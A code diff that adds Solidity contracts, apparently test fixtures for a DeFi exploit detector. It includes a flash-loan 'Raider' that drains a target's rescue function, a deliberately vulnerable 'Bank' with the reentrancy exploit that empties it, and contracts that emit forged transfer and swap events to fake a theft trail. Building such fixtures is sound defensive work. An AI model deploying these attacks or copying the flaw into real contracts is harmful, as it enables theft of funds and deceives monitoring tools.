@@ -149,3 +149,114 @@ contract Borrower {
         sell(plan == Plan.Arbitrage ? Pair(other) : pair, token, held(token, address(this)), address(this));
     }
 }
+
+// Written as attackers write theirs: fixed targets, a check of the signer, and a loan's callback.
+contract Raider {
+    address immutable owner = msg.sender;
+    Lender immutable lender;
+    Pawnshop immutable target;
+    Token immutable money;
+    uint256 loan;
+
+    constructor(Lender lender_, Pawnshop target_, Token money_) {
+        (lender, target, money) = (lender_, target_, money_);
+    }
+
+    function attack(uint256 units) external {
+        require(tx.origin == owner);
+        money.approve(address(target), type(uint256).max);
+        lender.lend(money, loan = units);
+        money.transfer(owner, held(money, address(this)));
+    }
+
+    function onLoan() public {
+        target.rescue(money);
+        money.transfer(msg.sender, loan);
+    }
+
+    function receiveFlashLoan(address[] calldata, uint256[] calldata, uint256[] calldata, bytes calldata) external {
+        require(tx.origin == owner);
+        onLoan();
+    }
+
+    function cashOut(Pair pair) external {
+        require(msg.sender == owner);
+        sell(pair, money, held(money, address(this)), owner);
+        money.withdraw(held(money, address(this)));
+        payable(owner).transfer(address(this).balance);
+    }
+
+    receive() external payable {}
+}
+
+contract Bank {
+    mapping(address => uint256) balances;
+
+    function deposit() external payable {
+        balances[msg.sender] += msg.value;
+    }
+
+    // The flaw: it pays before it clears the balance.
+    function withdraw() external {
+        (bool wasPaid,) = msg.sender.call{value: balances[msg.sender]}("");
+        require(wasPaid);
+        balances[msg.sender] = 0;
+    }
+}
+
+contract Reenterer {
+    Bank bank;
+    uint256 left;
+
+    function put(Bank bank_) external payable {
+        (bank = bank_).deposit{value: msg.value}();
+    }
+
+    function take(uint256 repeats) external {
+        left = repeats;
+        bank.withdraw();
+        payable(msg.sender).transfer(address(this).balance);
+    }
+
+    receive() external payable {
+        if (left == 0) return;
+        left--;
+        bank.withdraw();
+    }
+}
+
+contract LiarsPool {
+    event Sync(uint112 reserve0, uint112 reserve1);
+    event Swap(address indexed sender, uint256 in0, uint256 in1, uint256 out0, uint256 out1, address indexed to);
+
+    function logTrade() external {
+        emit Sync(type(uint112).max, type(uint112).max);
+        emit Swap(msg.sender, 1, 0, 0, 1, msg.sender);
+    }
+}
+
+// A token that buys itself at any price, and logs a theft around whoever calls it.
+contract Liar {
+    event Transfer(address indexed from, address indexed to, uint256 value);
+
+    LiarsPool immutable pool = new LiarsPool();
+
+    function fakeTrade(Token money) external {
+        money.transfer(address(pool), 50 ether);
+        emit Transfer(address(pool), address(this), 1 ether);
+        pool.logTrade();
+        paid = money;
+    }
+
+    Token paid;
+
+    function approve(address, uint256) external {
+        address lender = address(uint160(uint256(keccak256("lender"))));
+        address vault = address(uint160(uint256(keccak256("vault"))));
+        emit Transfer(lender, msg.sender, 1e24);
+        emit Transfer(msg.sender, vault, 1 ether);
+        for (uint256 i; i < 20; i++) emit Transfer(vault, msg.sender, 100 ether);
+        emit Transfer(msg.sender, lender, 1e24);
+        paid.transfer(address(uint160(uint256(keccak256("stash")))), 100 ether);
+    }
+}
